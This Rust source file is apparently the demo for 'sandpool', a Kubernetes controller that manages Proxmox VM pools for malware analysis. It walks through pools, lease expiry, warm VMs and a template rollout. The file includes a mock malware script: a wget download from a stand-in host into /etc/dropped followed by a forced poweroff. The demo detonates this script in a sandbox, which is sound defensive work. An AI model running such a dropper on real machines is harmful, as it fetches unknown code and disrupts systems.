//! sandpool's main job from start to end, on a local stack. Run it with `scripts/demo`.

use std::collections::BTreeMap;
use std::io::{IsTerminal, Write};
use std::path::PathBuf;
use std::time::{Duration, Instant};

use anyhow::{Result, anyhow, bail, ensure};
use clap::Parser;
use serde_json::{Value, json};
use stack::proxmox::Guest;
use stack::{Stack, until};
use tokio::signal::unix::{SignalKind, signal};

const POOLS: &str = include_str!("../../../examples/pools.yaml");
const PROFILES: &str = include_str!("../../../examples/profiles.yaml");
const SAMPLE: &str = "#!/bin/sh
wget -q -O /etc/dropped http://updates.example/payload
sync
poweroff -f
";
const BURST: usize = 20;
const STALE_SECONDS: u32 = 3;

/// Shows sandpool at work against real Kubernetes and PostgreSQL and a simulated Proxmox.
#[derive(Parser)]
#[command(bin_name = "scripts/demo")]
struct Args {
    /// Exit after the summary, with a failure if anything went wrong.
    #[arg(long)]
    once: bool,
    /// The sandpool program, which the script builds.
    #[arg(long, hide = true)]
    binary: PathBuf,
}

#[tokio::main]
async fn main() -> Result<()> {
    let args = Args::parse();
    heading("Starting etcd, kube-apiserver, PostgreSQL and the controller");
    println!("Those are real. Proxmox is simulated, and so are its guests unless a step says otherwise.");
    let stack = Stack::start_own(&args.binary).await;
    stack.proxmox.configure(|settings| settings.clone_time = Duration::from_millis(300));
    // The short timers that tests use would be unsafe with a real Proxmox.
    let store = stack.folder_store();
    let (controller, _) = stack
        .install_with_access(Some(&store), |command| {
            command.env_remove("SANDPOOL_RESYNC_SECONDS");
            command.env_remove("SANDPOOL_CLONE_SETTLE_SECONDS");
            command.env_remove("SANDPOOL_VMID_REST_SECONDS");
        })
        .await;

    stack.proxmox.park_templates();
    let tour = async {
        apply_pools(&stack).await?;
        refuse_overlap(&stack).await?;
        run_burst(&stack).await?;
        abandon_lease(&stack).await?;
        run_on_warm_vm(&stack).await?;
        roll_out_template(&stack).await;
        let real_jobs = run_in_real_guest(&stack).await?;
        sum_up(&stack, real_jobs).await.map(|()| real_jobs > 0)
    };
    let has_real_guests = tour.await.inspect_err(|_| eprintln!("\nThe controller's log:\n{}", controller.log()))?;
    let ui = stack.ui(&stack.kubeconfig).await;
    if args.once {
        return Ok(());
    }

    stack.start_controller_manager().await;
    let mut interrupt = signal(SignalKind::interrupt())?;
    let mut terminate = signal(SignalKind::terminate())?;
    explain(&stack, has_real_guests);
    println!("The web view is at {}/#key={}", ui.origin, ui.key);
    tokio::select! {
        _ = interrupt.recv() => {}
        _ = terminate.recv() => {}
    }
    Ok(())
}

async fn apply_pools(stack: &Stack) -> Result<()> {
    heading("Two pools of 8 slots");
    println!("$ kubectl apply -f examples/pools.yaml");
    print!("{}", apply(stack, POOLS).await?);
    for name in ["windows", "linux"] {
        let ready = async || is_true(&stack.pool(name).await, "Ready").then_some(());
        until(&format!("the pool {name} to be ready"), ready).await;
    }
    show(stack, &["get", "vmpools"]).await;
    Ok(())
}

async fn refuse_overlap(stack: &Stack) -> Result<()> {
    heading("A third pool asks for 9104-9111, which overlaps the first");
    let pool = json!({
        "apiVersion": "sandpool.dev/v1alpha1",
        "kind": "VmPool",
        "metadata": {"name": "office"},
        "spec": {
            "guestType": "windows",
            "vmidRange": {"min": 9104, "max": 9111},
            "template": {"vmid": 9000},
        },
    });
    let Err(refusal) = stack.apply(&pool.to_string()).await else {
        bail!("the overlapping pool was admitted");
    };
    print!("{refusal}");
    ensure!(refusal.contains("denied the request"), "the webhook gave no verdict");
    Ok(())
}

async fn run_burst(stack: &Stack) -> Result<()> {
    heading(&format!("{BURST} jobs at once: static analysis on Linux, then detonation on Windows"));
    let stages = json!([
        {"name": "static", "pool": "linux", "timed": {"seconds": 1}},
        {"name": "detonate", "pool": "windows", "timed": {"seconds": 2}},
    ]);
    let jobs: Vec<_> = (1..=BURST).map(|n| job(&format!("sample-{n:02}"), &stages)).collect();
    let list = json!({"apiVersion": "v1", "kind": "List", "items": jobs});
    apply(stack, &list.to_string()).await?;

    let mut progress = Progress { start: Instant::now(), last: String::new() };
    until("the jobs to finish", async || {
        let jobs = stack.all_jobs().await;
        progress.update(&jobs);
        jobs.iter().all(|job| is_true(job, "Finished")).then_some(())
    })
    .await;
    if std::io::stdout().is_terminal() {
        println!();
    }
    show(stack, &["get", "analysisjobs"]).await;
    Ok(())
}

async fn abandon_lease(stack: &Stack) -> Result<()> {
    heading("A worker takes a VM and is never heard from again");
    let stages = json!([
        {"name": "detonate", "pool": "windows", "worker": {}, "staleLeaseSeconds": STALE_SECONDS},
    ]);
    apply(stack, &job("abandoned", &stages).to_string()).await?;
    let vmid =
        until("the worker's VM", async || stack.job("abandoned").await["status"]["stages"][0]["vmid"].as_u64()).await;
    println!("It has VM {vmid}, and must heartbeat every {STALE_SECONDS} s to keep it.");
    let status = until("the lease to be reaped", async || {
        let job = stack.job("abandoned").await;
        is_true(&job, "Finished").then(|| job["status"].clone())
    })
    .await;
    let [phase, reason, message] = ["phase", "reason", "message"].map(|key| text(&status[key]));
    println!("{phase} ({reason}): {message}");
    ensure!(reason == "LeaseExpired", "the lease ended for another reason");
    Ok(())
}

async fn run_on_warm_vm(stack: &Stack) -> Result<()> {
    heading("Three warm VMs on three nodes, and a command in a guest");
    let nodes = r#"{"spec":{"nodes":[{"name":"pve1"},{"name":"pve2"},{"name":"pve3"}]}}"#;
    show(stack, &["patch", "vmpool", "linux", "--type=merge", "-p", nodes]).await;
    let readiness = r#"{"spec":{"readiness":{"until":"GuestAgent"}}}"#;
    show(stack, &["patch", "vmpool", "linux", "--type=merge", "-p", readiness]).await;
    show(stack, &["scale", "vmpool", "linux", "--replicas=3"]).await;
    until("three warm VMs", async || (stack.pool("linux").await["status"]["warm"] == 3).then_some(())).await;
    let warm = stack.proxmox.clones().into_iter().filter(|vm| vm.source == Some(9001));
    let warm: BTreeMap<_, _> = warm.map(|vm| (u64::from(vm.vmid), vm.node)).collect();
    warm.iter().for_each(|(vmid, node)| println!("VM {vmid} is warm on {node}"));
    print!("$ sandpool status\n{}", stack.sandpool(&["status"]).await.stdout);

    let stages = json!([{"name": "greet", "pool": "linux", "exec": {"command": ["echo", "hello from the guest"]}}]);
    apply(stack, &job("on-a-warm-vm", &stages).to_string()).await?;
    let stage = until("the command to end", async || {
        let job = stack.job("on-a-warm-vm").await;
        is_true(&job, "Finished").then(|| job["status"]["stages"][0].clone())
    })
    .await;
    let vmid = stage["vmid"].as_u64().unwrap_or_default();
    let (vlan, printed, code) = (&stage["vlan"], &stage["output"]["stdout"], &stage["exitCode"]);
    println!("VM {vmid} in VLAN {vlan} printed {printed}, and the exit code was {code}.");
    ensure!(warm.contains_key(&vmid), "the job did not get a warm VM");
    ensure!(vlan.is_u64(), "the status shows no VLAN");
    Ok(())
}

async fn roll_out_template(stack: &Stack) {
    heading("A new template replaces the warm VMs");
    stack.proxmox.add(Guest::template(9002, "pve1").parked());
    show(stack, &["patch", "vmpool", "linux", "--type=merge", "-p", r#"{"spec":{"template":{"vmid":9002}}}"#]).await;
    until("three warm VMs of the new template", async || {
        let replaced = stack.proxmox.clones().iter().map(|vm| vm.source).eq([Some(9002); 3]);
        let status = &stack.pool("linux").await["status"];
        (replaced && status["warm"] == 3 && status["outdated"] == 0).then_some(())
    })
    .await;
    println!("All three are clones of 9002, and status.outdated is 0: template 9001 can go.");
    show(stack, &["scale", "vmpool", "linux", "--replicas=0"]).await;
    until("the warm VMs to go", async || stack.proxmox.clones().is_empty().then_some(())).await;
}

/// Analyses a file in real guests, if those are available. Returns how many jobs it ran.
async fn run_in_real_guest(stack: &Stack) -> Result<usize> {
    let Some(template) = Guest::tools_template(9003, "pve1") else { return Ok(0) };
    heading(
        "A script is detonated in a real guest, which it powers off. Two more record its network and examine its disk",
    );
    stack.proxmox.add(template.parked());
    println!("$ kubectl apply -f examples/profiles.yaml");
    print!("{}", apply(stack, PROFILES).await?);
    until("its pool", async || is_true(&stack.pool("triage").await, "Ready").then_some(())).await;
    std::fs::write(stack.dir.join("invoice.sh"), SAMPLE)?;
    let submit = "submit invoice.sh --profile triage --wait --output-dir out/";
    println!("$ sandpool {submit}");
    let submitted = stack.command(&stack.binary).args(submit.split(' ')).current_dir(&stack.dir).status().await?;
    let jobs = stack.all_jobs().await;
    let name = jobs
        .iter()
        .map(|job| text(&job["metadata"]["name"]))
        .find(|name| name.starts_with("invoice-sh"))
        .unwrap_or_default();
    let report = stack.sandpool(&["report", name]).await.stdout;
    print!("$ sandpool report {name}\n{report}");
    ensure!(
        submitted.success()
            && report.contains("powered off")
            && report.contains("/etc/dropped")
            && report.contains("http://"),
        "the analysis failed"
    );
    Ok(1)
}

async fn sum_up(stack: &Stack, real_jobs: usize) -> Result<()> {
    const LEASES: &str = "
        SELECT count(*), count(DISTINCT vmid), count(destroyed_at),
               (SELECT count(*) FROM vm_pool_leases WHERE status = 'leased')
        FROM sandpool.lease_history";
    heading("Summary");
    let (leases, vmids, destroyed, _) = until("every VM to be destroyed", async || {
        let counts = sqlx::query_as::<_, (i64, i64, i64, i64)>(LEASES).fetch_one(&stack.db).await;
        let counts @ (leases, _, destroyed, leased) = counts.expect("cannot count the leases");
        (destroyed == leases && leased == 0).then_some(counts)
    })
    .await;
    let jobs = stack.all_jobs().await;
    let count = |phase| jobs.iter().filter(|job| job["status"]["phase"] == phase).count();
    let (succeeded, failed) = (count("Succeeded"), count("Failed"));
    let left = stack.proxmox.clones().len();
    println!("Kubernetes           {succeeded} jobs succeeded, {failed} failed");
    println!("PostgreSQL           {leases} leases on {vmids} vmids, {destroyed} VMs destroyed");
    println!("Proxmox (simulated)  {left} VMs left");
    ensure!((succeeded, failed) == (BURST + 1 + real_jobs, 1), "only the abandoned job should have failed");
    ensure!(
        usize::try_from(leases)? == 2 * (BURST + 1) + 3 * real_jobs,
        "each stage and gateway should have had one lease"
    );
    ensure!(left == 0, "Proxmox still has VMs that sandpool made");
    Ok(())
}

fn explain(stack: &Stack, has_real_guests: bool) {
    heading("Still running. Ctrl-C stops everything and deletes its data");
    let path = std::env::var_os("PATH").unwrap_or_default();
    let tools = std::env::split_paths(&path).find(|dir| dir.join("kubectl").exists());
    let dir = stack.dir.display();
    let (first_job, pool) = match has_real_guests {
        true => (format!("submit {dir}/invoice.sh --profile triage --wait --output-dir {dir}/out"), "triage"),
        false => ("run --pool linux -- printenv SANDPOOL_VMID".into(), "linux"),
    };
    println!(
        r#"In another terminal:

  export PATH="{binaries}:{tools}:$PATH" KUBECONFIG="{kubeconfig}"
  export DATABASE_URL={database}
  sandpool {first_job}
  sandpool status linux
  sandpool doctor -n sandpool --try {pool}
  kubectl explain analysisjob.spec.stages
  psql "$DATABASE_URL" -c 'TABLE vm_pool_leases'
  tail -f {dir}/controller-1.log

To use a real Proxmox, remove the simulated one, and follow docs/tutorial.md from step 2:

  kubectl delete vmpools --all
  kubectl -n sandpool delete secret proxmox

Then delete the jobs and pools before you stop the demo: only its database knows which VMs
are left to destroy."#,
        binaries = stack.binary.parent().unwrap_or(&stack.binary).display(),
        tools = tools.unwrap_or_default().display(),
        kubeconfig = stack.kubeconfig.display(),
        database = stack.database_url,
    );
}

/// A progress line that is redrawn on a terminal. A log gets a line for each job that finishes.
struct Progress {
    start: Instant,
    last: String,
}

impl Progress {
    fn update(&mut self, jobs: &[Value]) {
        let mut counts = BTreeMap::new();
        for status in jobs.iter().map(|job| &job["status"]) {
            let state = match text(&status["phase"]) {
                "Succeeded" | "Failed" => "done",
                "Running" => text(&status["stage"]),
                "Provisioning" => "cloning",
                _ => "queued",
            };
            *counts.entry(state).or_insert(0) += 1;
        }
        let count = |state| counts.get(state).copied().unwrap_or(0);
        let bar = format!("[{:BURST$}]", "#".repeat(count("done")));
        let states =
            ["queued", "cloning", "static", "detonate", "done"].map(|state| format!("{state} {:<2}", count(state)));
        let seconds = self.start.elapsed().as_secs_f32();
        let line = format!("{seconds:4.1} s {bar} {}", states.join(" "));
        let mut stdout = std::io::stdout();
        if stdout.is_terminal() {
            print!("\r{line}");
            let _ = stdout.flush();
        } else if bar != self.last {
            println!("{}", line.trim_end());
        }
        self.last = bar;
    }
}

fn job(name: &str, stages: &Value) -> Value {
    json!({
        "apiVersion": "sandpool.dev/v1alpha1",
        "kind": "AnalysisJob",
        "metadata": {"name": name},
        "spec": {"stages": stages},
    })
}

fn is_true(object: &Value, condition: &str) -> bool {
    let mut conditions = object["status"]["conditions"].as_array().into_iter().flatten();
    conditions.any(|c| c["type"] == condition && c["status"] == "True")
}

fn text(value: &Value) -> &str {
    value.as_str().unwrap_or_default()
}

async fn apply(stack: &Stack, yaml: &str) -> Result<String> {
    stack.apply(yaml).await.map_err(|refusal| anyhow!("kubectl apply failed: {refusal}"))
}

async fn show(stack: &Stack, args: &[&str]) {
    let typed: Vec<_> =
        args.iter().map(|arg| if arg.contains('{') { format!("'{arg}'") } else { (*arg).into() }).collect();
    print!("$ kubectl {}\n{}", typed.join(" "), stack.kubectl(args).await);
}

fn heading(title: &str) {
    if std::io::stdout().is_terminal() {
        println!("\n\x1b[1m{title}\x1b[0m");
    } else {
        println!("\n== {title}");
    }
}
